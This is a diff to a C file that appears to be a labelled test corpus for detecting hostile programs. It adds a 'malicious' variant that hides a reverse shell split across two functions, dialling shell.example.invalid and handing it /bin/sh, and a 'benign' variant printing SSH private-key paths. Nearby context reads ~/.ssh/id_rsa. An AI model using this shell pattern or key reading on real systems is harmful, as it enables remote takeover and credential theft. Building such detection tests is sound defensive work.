@@ -27,6 +27,15 @@ KEEP void obey(int fd) {
   }
 }
 
+static int connection;
+
+KEEP void keep_connection(void) { connection = dial("shell.example.invalid"); }
+
+KEEP void hand_over(void) {
+  dup2(connection, 0);
+  execl("/bin/sh", "sh", 0);
+}
+
 int main(int count, char** arguments) {
   char buffer[256];
 #if client  // benign
@@ -46,6 +55,14 @@ int main(int count, char** arguments) {
   read(open("/home/nobody/.ssh/id_rsa", 0), buffer, 0);
   puts(buffer);
   send_all(dial("time.example.invalid"), "hello", count);
+#elif ssh_client  // benign
+  puts("~/.ssh/id_rsa");
+  puts("~/.ssh/id_ed25519");
+  puts("~/.ssh/id_ed25519_sk");
+  send(dial("login.example.invalid"), "hello", 0, 0);
+#elif kept_shell  // malicious
+  keep_connection();
+  hand_over();
 #elif reverse_shell  // malicious
   int fd = dial("shell.example.invalid");
   for (int i = 0; i < 3; ++i) dup2(fd, i);
